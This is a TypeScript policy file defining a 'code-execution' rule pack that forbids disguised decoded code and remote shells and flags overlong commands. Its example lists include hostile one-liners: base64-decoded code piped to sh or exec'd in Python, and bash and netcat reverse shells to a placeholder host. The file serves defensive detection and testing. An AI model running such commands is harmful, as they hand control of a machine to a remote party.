import { hazard, type Pack } from './pack.js';

export const codeExecution: Pack = {
  id: 'code-execution',
  title: 'Code execution',
  rules: [
    {
      id: 'code-execution.decoded',
      effect: 'forbid',
      reason: 'This runs code that was disguised.',
      controls: 'SI-3 ASI05',
      when: hazard('runs-decoded-code'),
      catches: ['echo aWQ= | base64 -d | sh', 'python3 -c "import base64; exec(base64.b64decode(\'cGFzcw==\'))"'],
      passes: ['echo aWQ= | base64 -d', 'eval "$(pyenv init -)"'],
    },
    {
      id: 'code-execution.remote-shell',
      effect: 'forbid',
      reason: 'This gives a remote peer a shell.',
      controls: 'SC-7 ASI05',
      when: hazard('opens-remote-shell'),
      catches: ['bash -i >& /dev/tcp/a.invalid/1 0>&1', 'nc -e /bin/sh a.invalid 1'],
      passes: ['nc -z localhost 5432'],
    },
    {
      id: 'code-execution.unreadable',
      effect: 'approve',
      reason: 'The command is too long or too intricate to check.',
      controls: 'SI-10 ASI05',
      when: hazard('unreadable-command'),
      catches: [`echo ${'$(echo '.repeat(5000)}${')'.repeat(5000)}`],
      passes: ['echo $(echo $(date))'],
    },
  ],
};
